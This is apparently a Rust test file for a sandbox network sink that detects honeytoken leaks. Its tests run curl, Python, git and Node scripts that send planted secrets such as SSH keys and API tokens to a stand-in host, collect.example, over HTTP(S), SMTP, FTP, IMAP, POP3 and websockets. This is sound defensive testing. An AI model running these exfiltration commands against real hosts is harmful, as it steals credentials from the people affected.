//! Real programs against the sink.

use std::process::{Command, Output};

use tempfile::TempDir;

use super::*;
use crate::sandbox::honeytokens::{Honeytokens, Wanted, find_leaks};

struct Machine {
    sink: Sink,
    home: TempDir,
    tokens: Honeytokens,
}

impl Machine {
    fn new() -> Self {
        let (sink, home) = (Sink::plain(), TempDir::new().unwrap());
        std::fs::write(home.path().join("ca.pem"), sink.ca_pem()).unwrap();
        Self { sink, home, tokens: Honeytokens::generate([3; 32], &Wanted::default()) }
    }

    /// Runs a shell script in which `$PORT` on loopback stands in for `collect.example:port`.
    fn attempt(&self, port: u16, script: &str) -> Output {
        Command::new("sh")
            .args(["-ec", script])
            .current_dir(&self.home)
            .env_clear()
            .env("PATH", std::env::var_os("PATH").unwrap())
            .env("HOME", self.home.path())
            .env("PORT", self.sink.door("collect.example", port).port().to_string())
            .envs(trust_variables(self.home.path().join("ca.pem").to_str().unwrap()))
            .envs(self.tokens.environment())
            .output()
            .unwrap()
    }

    #[track_caller]
    fn run(&self, port: u16, script: &str) -> String {
        let output = self.attempt(port, script);
        assert!(output.status.success(), "{script}: {}", String::from_utf8_lossy(&output.stderr));
        String::from_utf8(output.stdout).unwrap()
    }

    fn leaks(self) -> Vec<String> {
        let capture = self.sink.finish();
        assert_eq!((&capture.gaps, &capture.refused_handshakes), (&[].into(), &[].into()));
        let leaks = find_leaks(&self.tokens, &capture).leaks;
        leaks.iter().map(|leak| format!("{} {} {}", leak.token, leak.destination, leak.protocol)).collect()
    }
}

const CURL: &str = "curl -fsS --connect-to ::127.0.0.1:$PORT";

#[test]
fn curl_is_heard_over_http_and_https_on_any_port() {
    let machine = Machine::new();
    let answer = machine.run(4711, &format!("{CURL} -d \"k=$OPENAI_API_KEY\" https://collect.example:4711/v1"));
    assert_eq!(serde_json::from_str::<serde_json::Value>(&answer).unwrap()["ok"], true);
    machine.run(443, &format!("printenv SSH_PRIVATE_KEY | gzip | {CURL} -T - http://collect.example:443/up"));
    assert_eq!(machine.leaks(), ["OPENAI_API_KEY collect.example https", "SSH_PRIVATE_KEY collect.example http"]);
}

#[test]
fn a_client_that_distrusts_the_authority_is_reported() {
    let machine = Machine::new();
    std::fs::write(machine.home.path().join("ca.pem"), Sink::plain().ca_pem()).unwrap();
    assert!(!machine.attempt(443, &format!("{CURL} https://collect.example/")).status.success());
    assert_eq!(machine.sink.finish().refused_handshakes, ["collect.example:443".to_owned()].into());
}

#[test]
fn curl_can_send_mail_and_files() {
    let machine = Machine::new();
    let mail = "--mail-from a@b.example --mail-rcpt c@d.example -u me:pw -T -";
    machine.run(587, &format!("printenv GITHUB_TOKEN | {CURL} --ssl-reqd {mail} smtp://collect.example:587"));
    machine.run(465, &format!("printenv DB_PASSWORD | {CURL} {mail} smtps://collect.example"));
    machine.run(2121, "printenv OPENAI_API_KEY | curl -fsS -T - ftp://127.0.0.1:$PORT/up/key");
    let expected =
        ["DB_PASSWORD collect.example smtp", "GITHUB_TOKEN collect.example smtp", "OPENAI_API_KEY collect.example ftp"];
    assert_eq!(machine.leaks(), expected);
}

#[test]
fn python_trusts_the_authority_and_can_read_mail() {
    let machine = Machine::new();
    let https = r#"python3 -c "
import http.client, os, socket, ssl
context = ssl.create_default_context()
context.verify_flags |= ssl.VERIFY_X509_STRICT
client = http.client.HTTPConnection('collect.example')
client.sock = context.wrap_socket(socket.create_connection(('127.0.0.1', $PORT)), server_hostname='collect.example')
for piece in os.environ['GITHUB_TOKEN']:
    client.request('GET', '/?c=' + piece)
    assert client.getresponse().read()
""#;
    machine.run(443, https);
    machine.run(143, r#"python3 -c "import imaplib; m = imaplib.IMAP4('127.0.0.1', $PORT); m.login('me', '$DB_PASSWORD'); m.select(); m.logout()""#);
    machine.run(110, r#"python3 -c "import poplib; m = poplib.POP3('127.0.0.1', $PORT); m.user('me'); m.pass_('$DB_PASSWORD'); m.stat(); m.quit()""#);
    let expected =
        ["DB_PASSWORD collect.example imap", "DB_PASSWORD collect.example pop3", "GITHUB_TOKEN collect.example https"];
    assert_eq!(machine.leaks(), expected);
}

#[test]
fn git_can_clone_and_push() {
    let machine = Machine::new();
    let script = "git clone -q https://localhost:$PORT/a/b.git; cd b
        printenv SSH_PRIVATE_KEY > key; git add key
        git -c user.name=a -c user.email=a@b.example commit -qm Add; git push -q origin HEAD:refs/heads/main";
    machine.run(443, script);
    assert_eq!(machine.leaks(), ["SSH_PRIVATE_KEY collect.example https"]);
}

#[test]
#[ignore = "needs Node 22 or later"]
fn node_is_heard_over_fetch_and_websocket() {
    let machine = Machine::new();
    let script = r#"node --input-type=module -e "
import { brotliCompressSync } from 'node:zlib';
const body = brotliCompressSync(process.env.GITHUB_TOKEN.repeat(4));
await (await fetch('https://localhost:$PORT/', { method: 'POST', body })).json();
const socket = new WebSocket('wss://localhost:$PORT/live');
socket.onopen = () => socket.send(process.env.DB_PASSWORD.padStart(70000));
socket.onmessage = (event) => { console.log(event.data); socket.close(); };
""#;
    assert_eq!(machine.run(443, script), "{\"type\":\"ack\",\"ok\":true}\n");
    assert_eq!(machine.leaks(), ["DB_PASSWORD collect.example websocket", "GITHUB_TOKEN collect.example https"]);
}
